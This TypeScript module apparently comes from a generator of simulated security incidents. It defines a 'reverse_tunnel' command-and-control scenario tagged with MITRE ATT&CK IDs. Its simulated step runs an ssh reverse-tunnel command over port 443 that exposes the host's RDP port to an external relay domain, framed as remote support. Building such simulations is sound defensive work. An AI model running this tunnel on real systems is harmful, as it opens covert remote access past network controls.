import * as act from "../../../world/activities/index.js";
import type { Objective } from "../kit/parts.js";

export const reverseTunnel: Objective = {
  name: "reverse_tunnel",
  incidentType: "command_and_control",
  work: "Open a temporary tunnel through Portbridge for remote support.",
  play(scene, worker) {
    const { relaySite } = scene.world.company;
    scene.fact(2, `It opened a tunnel from ${worker.host.name} to ${relaySite.domain}.`, "T1572");
    scene.alsoUses("T1090", "T1090.002", "T1021.004", "T1573", "T1219");
    scene.story.debatable.add(relaySite);
    const port = scene.random.int(20_000, 40_000);
    const client = act.run(
      scene,
      worker,
      `ssh.exe -N -p 443 -R ${port}:localhost:3389 ${relaySite.domain}`,
    );
    act.connect(scene, client, relaySite, { seconds: scene.random.int(400_000, 900_000) / 1000 });
  },
};
